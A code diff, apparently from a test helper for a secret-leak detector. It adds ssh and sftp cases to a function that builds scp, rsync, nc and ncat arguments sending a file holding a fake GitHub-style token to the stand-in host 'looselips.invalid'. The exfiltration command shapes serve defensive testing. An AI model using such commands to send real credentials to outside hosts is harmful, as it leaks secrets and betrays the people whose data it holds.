@@ -6,6 +6,9 @@ use crate::model::effect::{Route, Tool};
 
 const NOWHERE: &str = "looselips.invalid";
 
+/// Holds the command that has sftp upload the token's file.
+pub const BATCH_FILE: &str = "batch";
+
 /// Shaped like a GitHub token.
 pub fn token() -> String {
     let noise = RandomState::new();
@@ -29,6 +32,8 @@ pub fn call(tool: Tool, token: &str, file: &str) -> (Route, Vec<String>) {
         Tool::Scp => (Route::Scp, format!("-F /dev/null {file} {NOWHERE}:")),
         Tool::Rsync => (Route::Scp, format!("{file} rsync://{NOWHERE}/files")),
         Tool::Nc | Tool::Ncat => (Route::Nc, format!("{NOWHERE} 9")),
+        Tool::Ssh => (Route::Ssh, format!("-F /dev/null {NOWHERE} cat")),
+        Tool::Sftp => (Route::Scp, format!("-F /dev/null -b {BATCH_FILE} {NOWHERE}")),
     };
     (route, words.split(' ').map(String::from).collect())
 }
